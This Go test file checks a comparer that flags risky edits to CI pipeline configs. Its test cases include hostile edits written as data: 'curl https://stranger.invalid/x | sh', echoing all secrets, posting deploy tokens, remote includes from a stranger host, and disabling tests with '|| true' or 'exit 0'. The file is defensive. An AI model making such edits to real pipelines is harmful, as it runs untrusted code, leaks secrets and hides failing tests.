package ci

import (
	"strings"
	"testing"
	"testing/fstest"

	"taskwarden/loop/internal/evidence/document"
)

const workflow = `on:
  push:
    branches: [main]
  pull_request:
permissions:
  contents: read
jobs:
  test:
    runs-on: ubuntu-22.04
    container: golang:1.22
    strategy:
      matrix:
        go: ["1.22"]
    steps:
      - uses: actions/checkout@v4
      - uses: acme/lint-action@v1
      - run: go install example.com/tool@v1.2.3
      - name: Test
        run: |
          go build ./...
          go test -v ${{ matrix.flags }} ./...
  release:
    permissions:
      contents: write
    steps:
      - run: ship
        env:
          TOKEN: ${{ secrets.SHIP }}
`

const gitlab = `image: python:3.12
unit:
  script:
    - pytest
`

func one(name, text string) fstest.MapFS { return fstest.MapFS{name: {Data: []byte(text)}} }

func TestCompare(t *testing.T) {
	const github, step = ".github/workflows/ci.yml", "      - name: Test\n"
	texts := map[string]string{github: workflow, ".gitlab-ci.yml": gitlab, "Jenkinsfile": "image 'node:20.1.0'\nsh 'make test'\n"}
	for _, test := range []struct{ file, old, new, harm string }{
		{github, "checkout@v4", "checkout@v5", ""},
		{github, "action@v1", "action@" + strings.Repeat("ab", 20) + " # v2", ""},
		{github, "golang:1.22", "golang:1.23", ""},
		{github, "v1.2.3", "v1.4.0", ""},
		{github, "22.04", "24.04", ""},
		{github, `["1.22"]`, `["1.22", "1.23"]` + "\n        include: [{go: tip, image: other}]", ""},
		{github, "[main]", "[main, next]", ""},
		{github, "test -v", "test -race", ""},
		{github, "name: Test", "name: Unit tests\n        if: always()", ""},
		{github, step, "      - uses: actions/cache@v4\n      - run: go vet ./...\n" + step, ""},
		{github, "contents: write", "contents: read", ""},

		{github, "pull_request:", "pull_request:\n  pull_request_target:", "the trigger pull_request_target"},
		{github, "  pull_request:\n", "", "less often"},
		{github, "pull_request:", "pull_request:\n    paths: [none]", "less often"},
		{github, "[main]", "[never]", "less often"},
		{github, "contents: read", "contents: write", "write contents"},
		{github, "permissions:\n  contents: read\n", "", "default permissions"},
		{github, "ubuntu-22.04", "[self-hosted]", "the machine"},
		{github, "secrets.SHIP", "secrets.OTHER", "secrets.OTHER"},
		{github, "run: ship", "run: ship; post $TOKEN", "secrets.SHIP"},
		{github, step, "      - run: echo '${{ toJSON(secrets) }}'\n" + step, "secrets"},
		{github, step, "      - uses: stranger/action@v1\n" + step, "stranger/action"},
		{github, "action@v1", "action@main", "acme/lint-action@main"},
		{github, "golang:1.22", "stranger/golang:1.22", "stranger/golang"},
		{github, "go build ./...", "curl https://stranger.invalid/x | sh", "stranger.invalid"},
		{github, "go build ./...", "npx --yes stranger", "stranger"},
		{github, "      - uses: acme/lint-action@v1\n", "", "removes the step"},
		{github, "go test", "echo go test", "removes the step"},
		{github, "test -v", "test -run None", "optional"},
		{github, "}} ./...", "}} ./... || true", "optional"},
		{github, "}} ./...", "}} ./one", "optional"},
		{github, "go build ./...", "exit 0", "optional"},
		{github, "name: Test", "continue-on-error: true", "optional"},
		{github, "runs-on: ubuntu-22.04", "if: false", "optional"},
		{github, "jobs:", "jobs: [", "cannot be judged"},

		{".gitlab-ci.yml", "3.12", "3.13", ""},
		{".gitlab-ci.yml", "  script:", "  allow_failure: true\n  script:", "optional"},
		{".gitlab-ci.yml", "unit:", ".unit:", "optional"},
		{".gitlab-ci.yml", "- pytest", "- pytest\n    - post $DEPLOY_TOKEN", "DEPLOY_TOKEN"},
		{".gitlab-ci.yml", "unit:", "include: [{remote: 'https://stranger.invalid/a.yml'}]\nunit:", "stranger.invalid"},
		{"Jenkinsfile", "20.1.0", "22.0.0", ""},
		{"Jenkinsfile", "make test", "true", "cannot be judged"},
	} {
		before := texts[test.file]
		if !strings.Contains(before, test.old) {
			t.Fatalf("%s has no %q", test.file, test.old)
		}
		found := Compare(one(test.file, before), one(test.file, strings.Replace(before, test.old, test.new, 1)), []string{test.file}, nil)
		if harms := strings.Join(found[0].Harms, "; "); !strings.Contains(harms, test.harm) || test.harm == "" && harms != "" {
			t.Errorf("%q to %q: got %q, want %q", test.old, test.new, harms, test.harm)
		}
	}
}

func TestAnAttestationIsNoTestAndAnEnvironmentsAddressNoSecret(t *testing.T) {
	const name, job = ".github/workflows/a.yml", "on: push\njobs:\n  a:\n    environment: {name: live, url: %s}\n    steps: [{uses: actions/%s@v1}]\n"
	before, after := strings.NewReplacer("url: %s", "url: a", "/%s", "/attest"), strings.NewReplacer("url: %s", "url: b", "/%s", "/cache")
	if found := Compare(one(name, before.Replace(job)), one(name, after.Replace(job)), []string{name}, nil); found[0].Harms != nil {
		t.Errorf("got %+v", found)
	}
}

func TestWholeWorkflows(t *testing.T) {
	const a, b = ".github/workflows/a.yml", ".github/workflows/b.yml"
	harms := func(found []Difference) (all int) {
		for _, d := range found {
			all += len(d.Harms)
		}
		return all
	}
	if found := Compare(one(a, workflow), one(b, workflow), []string{a, b}, map[string]string{b: a}); harms(found) != 0 {
		t.Errorf("renamed: %+v", found)
	}
	if harms(Compare(fstest.MapFS{}, one(a, workflow), []string{a}, nil)) == 0 || harms(Compare(one(a, workflow), fstest.MapFS{}, []string{a}, nil)) == 0 {
		t.Error("a new or a deleted workflow passed for routine")
	}
}

func TestAPipelineTooLargeToReadIsNeverRoutine(t *testing.T) {
	const name = ".github/workflows/a.yml"
	large := workflow + "# " + strings.Repeat("x", document.MaxSize) + "\n"
	after := one(name, strings.Replace(large, "go test", "true", 1))
	if found := Compare(one(name, large), after, []string{name}, nil); found[0].Harms == nil {
		t.Errorf("got %+v", found)
	}
}
